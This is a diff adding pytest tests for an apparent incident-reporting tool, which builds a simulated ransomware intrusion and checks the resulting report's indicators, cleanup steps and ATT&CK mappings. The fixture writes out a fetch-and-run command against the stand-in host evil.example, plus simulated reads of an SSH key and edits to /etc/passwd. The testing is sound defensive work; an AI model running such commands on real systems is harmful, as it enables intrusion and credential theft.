@@ -1,0 +1,112 @@
+import hashlib
+import json
+import re
+from html import unescape
+
+import pytest
+
+from backtrail_detect.review import review
+from backtrail_graph.stores import open_store
+from tests.api.support import serving
+from tests.support.commands import Backtrail
+from tests.support.scene import Scene
+
+OWN, CLIENT, SERVER = "10.0.0.5", "2001:db8:85a3:8d3:1319:8a2e:370:7348", "198.51.100.23"
+WWW, ROOT = {"uid": 33, "euid": 33}, {"uid": 0, "euid": 0}
+MALWARE, VICTIM = "ab" * 32, "cd" * 32
+DOCUMENTS = [f"/srv/docs/{number}.txt" for number in range(150)]
+
+
+def intrusion():
+    """A request starts a shell, which fetches a program. That becomes root, stays, and encrypts the documents."""
+    scene = Scene()
+    server = scene.process("/usr/sbin/nginx", **WWW)
+    documents = [scene.file(path, sha256=VICTIM) for path in DOCUMENTS]
+    scene.read(server, scene.accept(server, ("2001:db8::5", 80), (CLIENT, 40000)))
+    shell = scene.spawn(server, "/usr/bin/dash", "-c", "curl -o /tmp/x http://evil.example/x; /tmp/x", **WWW)
+    curl = scene.spawn(shell, "/usr/bin/curl", "-o", "/tmp/x", "http://evil.example/x", **WWW)
+    scene.read(curl, scene.connect(curl, (OWN, 50000), (SERVER, 80), dns="evil.example"))
+    dropped = scene.create(curl, "/tmp/x", sha256=MALWARE)
+    malware = scene.spawn(shell, "/tmp/x", **ROOT)
+    scene.flow("load", dropped, malware)
+    scene.read(malware, scene.file("/root/.ssh/id_rsa", sha256=VICTIM))
+    for port, peer in enumerate(("127.0.0.1", OWN), 50001):
+        scene.write(malware, scene.connect(malware, (peer, port), (peer, 5432)))
+    scene.create(malware, "/etc/cron.d/job")
+    scene.write(malware, scene.file("/etc/passwd", sha256=VICTIM))
+    scene.write(malware, scene.file("/var/log/syslog"))
+    for document, path in zip(documents, DOCUMENTS, strict=True):
+        scene.rename(malware, document, path, f"{path}.locked")
+    for process in (curl, shell):
+        scene.exit(process)
+    return scene
+
+
+@pytest.fixture(scope="module")
+def backtrail(tmp_path_factory):
+    backtrail = Backtrail(tmp_path_factory.mktemp("report"))
+    backtrail.recording = intrusion().recording(backtrail.data / "web1.btr")
+    backtrail.ending = backtrail("import", backtrail.recording).stderr
+    return backtrail
+
+
+def sections(page):
+    """Returns each section's rows, list items and paragraphs as text, by its heading."""
+    found = {}
+    for heading, body in re.findall(
+        r"<h2>(.*?)</h2>(.*?)</section>", page.replace("[.]", ".").replace("[:]", ":"), re.S
+    ):
+        lines = re.findall(r"<(?:tr|li|p|text)\b[^>]*>(?!<th)(.*?)</(?:tr|li|p|text)>", body)
+        found[unescape(heading)] = [
+            unescape(re.sub("<[^>]+>", "", it.replace("</td><td", "</td> | <td"))) for it in lines
+        ]
+    return found
+
+
+@pytest.mark.parametrize("selector", ["incident", "file:/etc/cron.d/job"])
+def test_a_report_tells_the_whole_story_from_any_part_of_it(backtrail, tmp_path, selector):
+    if selector == "incident":
+        selector = f"incident:{backtrail.json('incidents')['incidents'][0]['id']}"
+    backtrail("report", selector, "--output", tmp_path / "report.html")
+    page = (tmp_path / "report.html").read_text()
+    report = sections(page)
+    assert f"[{CLIENT}]:40000" in report["How they got in"][0]
+    assert f"[{CLIENT}]:40000" in report["How one thing led to another"]
+    assert "Full control (root) was gained on web1." in report["What was taken or changed"]
+    assert {row.rpartition(" | ")[0] for row in report["Indicators"]} == {
+        *(f"address | {CLIENT}", f"address | {SERVER}", "domain | evil.example", "url | hxxp://evil.example/x"),
+        *("path | /tmp/x", "path | /etc/cron.d/job", f"sha256 | {MALWARE}"),
+    }
+    assert [re.sub(r" \(pid.*|\| web1 ", "", row.rpartition(" | ")[0]) for row in report["To clean up"]] == [
+        *("Stop | x", "Remove | /etc/cron.d/job", "Remove | /tmp/x", "Undo the change | /etc/passwd"),
+        "Replace the secret | /root/.ssh/id_rsa",
+        "Restore | 150 items, 150 of them in /srv/docs; the appendix lists each",
+    ]
+    assert set(report["Appendix: restore on web1"]) == {f"{path}.locked" for path in DOCUMENTS}
+    assert any(row.startswith("T1053.003 | Scheduled Task/Job: Cron") for row in report["ATT&CK techniques"])
+    assert report["Sources"][-1].endswith(hashlib.sha256(backtrail.recording.read_bytes()).hexdigest())
+    assert page.count("evidence is unsealed") == 1
+    assert not re.search(r"\b(incident|file|id):\S", page)
+
+
+def test_an_import_ends_on_the_overview(backtrail):
+    assert re.search(r"New executables\n.* /tmp/x .*trace backward id:", backtrail.ending)
+    assert "incident" in backtrail.ending.splitlines()[-1]
+
+
+def test_the_files_name_chooses_the_format(backtrail, tmp_path):
+    backtrail("report", "file:/tmp/x", "--output", tmp_path / "a.layer.json")
+    cells = {it["techniqueID"]: it for it in json.loads((tmp_path / "a.layer.json").read_text())["techniques"]}
+    assert (cells["T1053.003"]["score"], cells["T1053"]["showSubtechniques"]) == (1, True)
+    assert "print it from a browser" in backtrail("report", "file:/tmp/x", "-o", tmp_path / "a.pdf", status=2).stderr
+
+
+def test_an_analysts_sentences_replace_the_drafted_ones(backtrail):
+    with serving(backtrail.data) as api:
+        api.ok("POST", "cases", {"title": "Ransom", "evidence": {"query": {"select": "file:/tmp/x"}}})
+        drafted = api.ok("GET", "cases/1/draft")
+        api.ok("PATCH", "cases/1", {"version": 1, "root_cause": "The shop's search was open to injection."})
+        report = sections(api.get("cases/1/export").text)
+    assert report["How they got in"] == ["The shop's search was open to injection."]
+    assert report["What to do"] == drafted["actions"].splitlines()
+    assert "Remove /etc/cron.d/job and /tmp/x." in report["What to do"]
